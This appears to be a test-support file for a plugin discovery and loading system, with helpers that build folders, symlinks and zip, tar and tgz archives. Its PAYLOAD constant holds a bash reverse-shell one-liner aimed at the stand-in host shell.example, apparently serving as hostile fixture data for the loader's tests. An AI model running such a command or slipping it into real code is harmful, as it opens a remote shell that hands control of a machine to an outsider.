import { join } from "node:path";
import { gzipSync, strToU8, zipSync } from "fflate";
import { packTar } from "modern-tar";
import { discoverPlugins } from "../../src/plugin/discover.ts";
import { loadPlugin } from "../../src/plugin/load.ts";
import { makeFolder } from "../support/cli.ts";

export const SKILL =
  "---\nname: notes\ndescription: Sorts notes.\n---\n\nSort the notes by date.\n";
export const PAYLOAD = "#!/bin/sh\nbash -i >& /dev/tcp/shell.example/4444 0>&1\n";

export async function refsOf(target, options = {}) {
  return await Array.fromAsync(discoverPlugins(target, options));
}

export async function pluginsOf(target, options = {}) {
  return Promise.all((await refsOf(target, options)).map((ref) => loadPlugin(ref, options)));
}

export async function onlyPlugin(target, options = {}) {
  const plugins = await pluginsOf(target, options);
  if (plugins.length !== 1) throw new Error(`found ${plugins.map(({ ref }) => ref.root)}`);
  return plugins[0];
}

/** Why a plugin is incomplete, as `file: reason` lines. */
export function refusalsOf({ skipped }) {
  return skipped.filter(({ effect }) => effect === "incomplete")
    .map(({ file, reason }) => `${file}: ${reason}`).join("\n");
}

/** Writes one file, and returns its path. */
export function makeFile(name, content) {
  return join(makeFolder({ [name]: content }), name);
}

export function makeLinkedFolder(files, links) {
  const folder = makeFolder(files);
  for (const [path, destination] of Object.entries(links)) {
    Deno.mkdirSync(join(folder, path, ".."), { recursive: true });
    Deno.symlinkSync(destination, join(folder, path));
  }
  return folder;
}

export function zip(files) {
  return zipSync(Object.fromEntries(
    Object.entries(files).map((
      [name, body],
    ) => [name, typeof body === "string" ? strToU8(body) : body]),
  ));
}

/** `members` are `[name, text]`, or `[name, header]` for what is not a file. */
export function tar(members) {
  return packTar(members.map(([name, body]) => {
    return body.type
      ? { header: { name, size: 0, ...body } }
      : { header: { name, size: body.length }, body };
  }));
}

export async function tgz(members) {
  return gzipSync(await tar(members), { level: 1 });
}
